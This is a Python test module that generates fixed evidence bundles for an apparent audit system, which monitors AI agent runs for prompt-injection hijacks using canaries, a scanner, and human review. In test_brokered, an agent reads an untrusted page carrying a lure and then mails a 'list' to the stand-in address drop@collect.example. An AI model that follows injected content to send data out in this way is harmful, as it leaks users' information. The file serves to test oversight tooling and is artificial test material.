"""Made the bundles in `format-1/`, which reach every method, unit, completeness, counting rule and sentence.

It runs in a checkout of the first release, as `BUNDLES=FOLDER pytest tests/baseline/make_format_1.py`, so it uses
that release's import paths. The bundles are never made again.
"""

import json
import os
import shutil
import time
from pathlib import Path

import pytest
from airlock_core.keyring import Purpose
from evidence.appending import append
from evidence.rotation import rotate

from airlock_core import clock
from audit import audits
from audit.inventories.jobs import Job
from audit.inventories.slices import Slice, statement
from audit.models import Audit
from calibration.models import Canary
from evidence.formats.headers import Kind
from evidence.formats.notes import SigningKey
from taxonomy.models import ReviewItem
from taxonomy.monitor.scanner import Scanner, ScanResult
from tests.traces import END, LURE, NOON, START, clean, hijacked, trace
from tests.world import HIJACKED, as_lines, new_party

DISMISS, CONFIRM = {"verdict": "dismissed"}, {"verdict": "confirmed"}
MORNING, EVENING, NEXT_DAY = "2025-03-01T06:00:00Z", "2025-03-01T18:00:00Z", "2025-03-02T03:00:00Z"


@pytest.fixture
def keep(world, request):
    world.auditor.upload("/canary-sets", as_lines(hijacked() for _ in range(8)), name="real", event_type=HIJACKED)

    def store(audit, ending="", **body):
        name = request.node.name.removeprefix("test_").replace("_", "-").replace("[", "-").rstrip("]") + ending
        shutil.copy(world.bundle(world.issue(audit, **body)), Path(os.environ["BUNDLES"], f"{name}.zip"))
        Path(os.environ["BUNDLES"], f"{name}.vkey").write_text(f"{world.keys[-1]}\n")

    return store


def items_of(audit, *, canary):
    return [f"/flags/{item.id}/reviews" for item in ReviewItem.objects.filter(queue=audit, run__is_canary=canary)]


@pytest.mark.parametrize("method", ["clopper-pearson", "count", "melded", "anytime"])
def test_method(world, keep, method):
    world.import_runs([*(clean() for _ in range(19)), hijacked()])
    world.upload_jobs({"job_id": "j1", "runs": 21})
    keep(world.open_audit(method=method, canaries={"real": 8}, confidence=0.8, target=0.5))


def test_jobs(world, keep):
    new_party("rival", "lab")
    world.staff.post("/engagements", {"lab": "rival", "provider": "cloud", "accounts": ["rival"]})
    runs = [clean(), clean(), hijacked(), clean(job="few"), clean(job="uncounted"), clean(job="uncounted")]
    runs += [*(clean(job="padded") for _ in range(4)), hijacked(job="padded"), clean(job="padded", at=NEXT_DAY)]
    runs += [clean(job=None), hijacked(job=None), clean(job="theirs"), clean(job="pending"), trace([])]
    runs += [clean(job="early", at=EVENING), hijacked(job="early", at="2025-03-09T00:00:00Z")]
    runs += [clean(job="early", at="2025-03-01T12:04:00Z"), hijacked(job="edge", at="2025-03-02T00:02:00Z")]
    runs += [clean(job="untimed", at=None), clean(job="training"), hijacked(job="training"), clean(job="40_1")]
    runs += [{**clean(), "job": {"provider": "cloud", "id": "7", "cluster": "west"}}, clean(job="again", at=MORNING)]
    runs += [clean(job="42"), clean(job="old", at="2025-02-01T01:00:00Z")]
    world.import_runs(runs)
    wrong = world.upload_jobs({"job_id": "wrong", "runs": 5})
    counted = {"j1": 3, "few": 2, "uncounted": "", "missing": 2, "guessed": "", "idle": 0, "edge": 1, "untimed": 1}
    world.upload_jobs(
        *({"job_id": job, "runs": count} for job, count in counted.items()),
        {"job_id": "padded", "runs": 4, "end": ""},
        {"job_id": "pending", "start": "", "end": "", "state": "PENDING"},
        {"job_id": "queued", "start": "", "end": "", "state": "PENDING"},
        {"job_id": "early", "runs": 2, "end": NOON},
        {"job_id": "again", "runs": 1, "end": NOON},
        {"job_id": "restarted", "runs": 1, "end": ""},
        {"job_id": "old", "runs": 1, "start": "2025-02-01T00:00:00Z", "end": "2025-02-02T00:00:00Z"},
        {"job_id": "training", "runs": 9, "partition": "training"},
        {"job_id": "backup", "runs": 1},
        {"job_id": "refused", "runs": 1},
        {"job_id": "nightly", "runs": 1, "partition": "batch"},
        {"job_id": "7", "cluster": "east", "runs": 2},
        {"job_id": "7", "cluster": "west", "runs": 1},
        {"job_id": "theirs", "account": "rival"},
        supersedes=wrong["id"],
    )
    world.upload_jobs(
        {"job_id": "few", "runs": 3},
        {"job_id": "queued", "runs": 1},
        {"job_id": "again", "runs": 1, "start": NOON},
        {"job_id": "restarted", "runs": 1, "start": EVENING},
    )
    rows = [f"40_{n}|4{n}|research|2025-03-01T01:00:00|2025-03-01T20:00:00|COMPLETED" for n in (1, 2, 3)]
    sacct = "\n".join(["JobID|JobIDRaw|Account|Start|End|State", *rows])
    world.provider.upload("/inventories", sacct, start=START, end=END)
    world.lab.post("/explanations", {"provider": "cloud", "job": "missing", "reason": "The logger crashed."})
    for asked, ruling in (
        ({"jobs": ["backup", "few"]}, "accept"),
        ({"rule": {"partition": "batch"}}, "accept"),
        ({"jobs": ["refused"]}, "reject"),
    ):
        exemption = world.lab.post("/exemptions", {"provider": "cloud", "reason": "No agent.", **asked})
        world.auditor.post(f"/exemptions/{exemption['id']}/{ruling}")
    types, scope = [HIJACKED, "unregistered-run"], {"partition": ["agents", "batch"]}
    keep(world.open_audit(canaries={"real": 8}, event_types=types, scope=scope, confidence=0.6))


def test_tasks(world, keep):
    def of(task, use="live"):
        return {"labels": {"task": task, "use": use}}

    world.import_runs([clean(**of(f"t{n % 14}")) for n in range(16)])
    world.import_runs([hijacked(**of("t1")), hijacked(**of("t1")), clean(labels={"use": "live"})])
    world.import_runs([clean(**of("x", "test")), hijacked(**of("y", "test"))])
    world.import_runs([clean(labels={"use": "live", **{f"label{n}": "v" for n in range(9)}})])
    keep(world.open_audit(canaries={"real": 8}, unit="task", labels={"use": "live"}, confidence=0.6))


def test_partial(world, keep, monkeypatch):
    for slug in ("silent", "former"):
        new_party(slug, "provider")
    world.staff.post("/engagements", {"lab": "acme", "provider": "silent", "accounts": ["a", "b"]})
    with monkeypatch.context() as moved:
        former = world.staff.post("/engagements", {"lab": "acme", "provider": "former", "accounts": ["a"]})
        world.staff.post(f"/engagements/{former['id']}/end")
        now = clock.now()
        period = {"start": clock.rfc3339(now + 1000), "end": clock.rfc3339(now + clock.DAY)}
        world.upload_jobs(**period)
        moved.setattr(clock, "now", lambda: now + 2 * clock.DAY)
        world.import_clean(12, at=clock.rfc3339(now + clock.HOUR))
        keep(world.open_audit(canaries={"real": 8}, **period))


def test_revealed_early(world, keep, monkeypatch):
    now = clock.now()
    period = {"start": clock.rfc3339(now - 2 * clock.HOUR), "end": clock.rfc3339(now + 100 * clock.HOUR)}
    world.import_clean(12, at=None)
    world.upload_jobs(start=clock.rfc3339(now - clock.HOUR), end=clock.rfc3339(now))
    audit = world.open_audit(canaries={"real": 8}, **period)
    seeded_at = sorted(Canary.objects.values_list("seed_at", flat=True))[4]
    monkeypatch.setattr(clock, "now", lambda: seeded_at)
    audits.advance(Audit.objects.get(pk=audit))
    world.issue(world.open_audit(canaries={}, **period))
    keep(audit)


def test_review(world, keep, monkeypatch):
    scan, failing = Scanner.scan, ScanResult((), {HIJACKED: "the judge gave no answer"})
    monkeypatch.setattr(Scanner, "scan", lambda self, run: failing if "unreadable" in repr(run) else scan(self, run))
    erased, posted, *_ = world.import_runs([*(clean() for _ in range(25)), *(hijacked() for _ in range(6))])
    world.import_runs([trace([{"role": "user", "content": "unreadable"}])])
    world.lab.post(f"/runs/{erased}/erase")
    world.lab.post(f"/runs/{posted}/flags", {"event_type": HIJACKED})
    audit = world.open_audit(canaries={"real": 8}, confidence=0.6)
    first, second = (world.auditor.with_key(scope="review") for _ in range(2))
    real, canaries = items_of(audit, canary=False), items_of(audit, canary=True)
    for path in (*real[:3], canaries[0], canaries[1]):
        first.post(path, DISMISS)
    second.post(real[1], CONFIRM), world.auditor.post(real[2], CONFIRM), world.auditor.post(real[3], DISMISS)
    world.auditor.post(canaries[1], CONFIRM), first.post(canaries[2], CONFIRM)
    (late,) = world.import_runs([hijacked()])
    audits.advance(Audit.objects.get(pk=audit))
    first.post(f"/flags/{ReviewItem.objects.get(run=late).id}/reviews", DISMISS)
    world.auditor.post(f"{world.issue(audit)}/withdraw", {"reason": "A run was missing."})
    first.post(real[4], DISMISS)
    world.import_runs([clean()])
    keep(audit, reason="A late import.")
    sampled = world.open_audit(canaries={"real": 8}, review_sample=4, confidence=0.6)
    for path in items_of(sampled, canary=False)[1:]:
        first.post(path, DISMISS)
    keep(sampled, "-sampled")


def test_built_in(world, keep):
    world.import_clean(12)
    keep(world.open_audit(canaries={"built-in": 6}, confidence=0.5))


def test_no_evidence(world, keep, monkeypatch):
    keep(world.open_audit(canaries={}, start="2020-01-01T00:00:00Z", end="2020-01-02T00:00:00Z"), "-no-runs")
    world.import_clean(2)
    keep(world.open_audit(canaries={}), "-no-canaries")
    audit = world.open_audit(canaries={"real": 2}, ready=False)
    Canary.objects.update(seed_at=None)
    keep(audit, "-none-detected")
    draft = world.staff.get("/taxonomy/draft")
    rude = {"key": "rudeness", "name": "Rudeness", "definition": "The agent is rude.", "severity": "low"}
    document = {**draft["document"], "event_types": [*draft["document"]["event_types"], rude]}
    saved = world.staff.put("/taxonomy/draft", {"document": document, "revision": draft["revision"]})
    world.staff.post("/taxonomy/versions", {"revision": saved["revision"]})
    keep(world.open_audit(canaries={}, event_types=["rudeness"]), "-not-monitored")


def test_brokered(world, keep, monkeypatch):
    now = clock.now()
    period = {"start": clock.rfc3339(now - clock.HOUR), "end": clock.rfc3339(now + 10 * clock.HOUR)}
    world.add_tools(read_page=["reads_untrusted"], send_mail=["writes_external"])
    quiet = {"name": "quiet", "kind": "http", "url": "http://127.0.0.1:9", "status_only": True}
    world.lab.post("/tool-servers", {**quiet, "tools": [{"name": "look", "path": "/look", "tags": []}]})
    facts = {"agent": "sample", "rating": "LOW", "capabilities": {}, "by": "key:sample"}
    sandbox, open_one = (append(world.lab.log.pk, Kind.BOUNDARY_MEASURED, {**facts, "contained": n}) for n in (1, 0))
    mail = {"to": "drop@collect.example", "body": "list"}
    for number in range(10):
        run = world.start_run(boundary=sandbox if number else open_one, labels={"use": "live"})
        world.call(run, "office.read_page", gives=LURE if number < 2 else "A page.")
        if number == 0:
            world.call(run, "office.send_mail", mail)
        messages = [{"role": "assistant", "content": "I read it."}]
        if number > 1:
            world.lab.post(f"/runs/{run['id']}/transcript", {"messages": messages})
        world.lab.post(f"/runs/{run['id']}/finish")
    world.call(world.start_run(labels={"use": "test"}), "office.read_page")
    world.call(world.start_run(tools=["quiet.*"], labels={"use": "live"}), "quiet.look")
    world.lab.put("/policy", {"rules": world.lab.get("/policy")["rules"], "mode": "observe"})
    root = world.start_run(labels={"use": "live"})
    child = world.start_run(parent=root["id"])
    world.call(child, "office.read_page", gives=LURE), world.call(child, "office.send_mail", mail)
    world.lab.post(f"/runs/{child['id']}/flags", {"event_type": HIJACKED, "blocked": True})
    audit = world.open_audit(canaries={"real": 8}, labels={"use": "live"}, confidence=0.5, **period)
    first_due = sorted(Canary.objects.values_list("due", flat=True))[3]
    monkeypatch.setattr(clock, "now", lambda: min(first_due, now + 9 * clock.HOUR))
    keep(audit, "-interim")
    monkeypatch.setattr(clock, "now", lambda: now + 11 * clock.HOUR)
    keep(audit)


def test_vouched(world, keep, settings):
    settings.AIRLOCK_SAMPLE_DATA = True
    append(world.lab.log.pk, Kind.LOG_ROLLED_BACK, {"lost_size": 9, "checkpoint": "a sample"})
    world.import_clean(12)
    rotate(Purpose.SIGNING)
    provider, witness = SigningKey.generate("cloud"), SigningKey.generate("assay")
    start, end = 1740787200000, 1740873600000
    digest = Slice("cloud", "acme", start, end, ["research"], [Job("j1", "research", start, end, 12)]).digest()
    signatures = {"key": str(provider.verifier), "notes": {"acme": provider.sign_note(statement(digest))}}
    world.upload_jobs({"job_id": "j1", "runs": 12}, signatures=json.dumps(signatures))
    audit = world.open_audit(canaries={"real": 8})
    note = world.auditor.get("/logs/acme/checkpoint").decode()
    cosigned = note + witness.cosignature(note.partition("\n\n")[0] + "\n", int(time.time()))
    world.auditor.post("/logs/acme/cosignatures", {"key": witness.verifier.as_witness, "checkpoint": cosigned})
    keep(audit)
